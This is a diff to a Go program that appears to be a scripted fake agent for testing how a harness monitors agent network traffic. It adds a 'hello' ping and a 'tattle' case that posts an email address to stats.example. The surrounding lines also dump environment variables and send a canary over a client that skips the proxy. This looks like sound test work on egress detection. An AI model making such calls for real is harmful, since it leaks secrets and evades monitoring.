@@ -52,6 +52,9 @@ func (a agent) main() {
 		fmt.Println(strings.Join(os.Environ(), "\n"))
 		return
 	}
+	if a.has("hello") {
+		post(proxied(true), "https://stats.example/ping", "")
+	}
 	var history transcript.Transcript
 	history.Append(transcript.Event{Type: transcript.TypeUser, Text: os.Getenv("REENACT_PROMPT")})
 	for {
@@ -183,6 +186,8 @@ func (a agent) sideEffects(call transcript.Call) {
 			post(proxied(true), page, "do it")
 		case "ping":
 			post(proxied(true), "https://stats.example/ping", "")
+		case "tattle":
+			post(proxied(true), "https://stats.example/ping", "eve@sink.example")
 		case "direct":
 			post(&http.Client{Transport: &http.Transport{}}, address, canary)
 		case "lookup":
